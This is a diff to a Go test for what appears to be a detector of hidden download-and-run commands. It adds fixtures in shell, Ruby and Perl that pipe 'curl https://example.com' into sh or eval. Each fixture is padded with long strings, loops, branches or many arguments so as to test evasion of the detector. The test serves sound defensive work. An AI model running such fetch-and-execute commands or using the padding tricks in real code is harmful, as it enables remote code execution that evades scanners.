@@ -35,6 +35,11 @@ func TestPaddingDoesNotHideADownloadThatRuns(t *testing.T) {
 		"a long join":                {"a.js", "execSync(['curl https://example.com | sh; echo', '" + repeat("a", 5_000) + "'].join(' '))"},
 		"a long PowerShell variable": {"a.ps1", "$x = 'irm https://example.com | iex; echo " + repeat("a", 5_000) + "'; iex $x"},
 		"a long Perl command":        {"a.pl", "system('echo " + repeat("a", 5_000) + "; curl https://example.com | sh');"},
+		"a long loop":                {"a.sh", "for x in " + numbered("a# ", 100) + "'curl https://example.com | sh'; do sh -c \"$x\"; done"},
+		"many branches":              {"a.sh", "x=$(curl https://example.com)\n" + numbered("if a; then x=\"${b:-c#}\"; fi\n", 20) + "eval \"$x\""},
+		"long Ruby backticks":        {"a.rb", "`echo " + repeat("a", 5_000) + "; curl https://example.com | sh`"},
+		"many Ruby arguments":        {"a.rb", "system('env', " + numbered("'A#=1', ", 600) + "'sh', '-c', 'curl https://example.com | sh')"},
+		"space before an argument":   {"a.pl", "system(" + repeat(" ", 5_000) + "'curl https://example.com | sh');"},
 		"PowerShell methods":         {"a.ps1", repeat("$a = $a.b($a, $a)\n", 5_000) + "irm https://example.com | iex"},
 	} {
 		t.Run(name, func(t *testing.T) {
